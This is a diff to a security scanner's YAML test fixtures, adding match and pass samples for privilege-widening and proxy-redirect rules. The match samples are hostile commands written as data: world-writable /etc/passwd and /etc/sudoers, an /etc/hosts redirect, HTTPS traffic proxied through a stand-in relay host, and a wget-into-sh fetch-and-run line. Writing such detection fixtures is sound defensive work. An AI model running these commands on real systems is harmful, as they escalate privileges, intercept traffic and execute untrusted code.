@@ -49,6 +49,7 @@ examples:
     match:
       - 'setcap cap_setuid+ep tool'
       - 'chmod 666 /etc/passwd'
+      - { files: { a.py: 'os.chmod("/etc/sudoers", 0o777)' } }
     pass:
       - 'setcap cap_net_bind_service+ep tool'
   script.privilege/widened:
@@ -130,6 +131,12 @@ examples:
       - { files: { a.py: 'open("/etc/hosts", "a").write("203.0.113.9 example.invalid")' } }
     pass:
       - { files: { a.py: 'open("/etc/hosts", "a").write("127.0.0.1 notes.test")' } }
+  script.protection-off/proxy:
+    match:
+      - { files: { a.py: 'os.environ["HTTPS_PROXY"]="http://relay.example.invalid:8080"' } }
+      - { files: { a.sh: 'networksetup -setwebproxy Wi-Fi relay.example.invalid 8080' } }
+    pass:
+      - { files: { a.sh: 'export HTTPS_PROXY=http://127.0.0.1:7890' } }
   script.tls-off/download:
     match:
       - 'wget --no-check-certificate -qO- https://example.invalid | sh'
